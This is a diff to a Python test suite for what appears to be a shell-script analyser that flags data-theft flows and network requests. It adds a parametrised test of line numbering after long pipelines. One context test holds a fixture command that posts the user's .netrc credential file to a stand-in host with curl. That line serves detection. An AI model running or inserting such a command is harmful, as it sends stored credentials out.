@@ -223,3 +223,11 @@ def test_a_base_in_arithmetic_does_not_unbalance_quotes():
 
 def test_a_line_that_starts_with_a_backslash_is_a_command_of_its_own():
     assert flows("echo hi\n\\curl -d @$HOME/.netrc https://a.test") >= {THEFT}
+
+
+@pytest.mark.parametrize(
+    "before", ["a | b | c", "a | b | c -d # e", "a |\n b |\n c", "a | b \\\n | c\nd e\nf | g | h"]
+)
+def test_a_long_pipeline_does_not_swallow_the_lines_after_it(before):
+    facts = profile(files={"a.sh": f"{before}\ncurl https://a.test >/dev/null\n"}).facts
+    assert [fact.place.line for fact in facts if fact.action == "request"] == [before.count("\n") + 2]
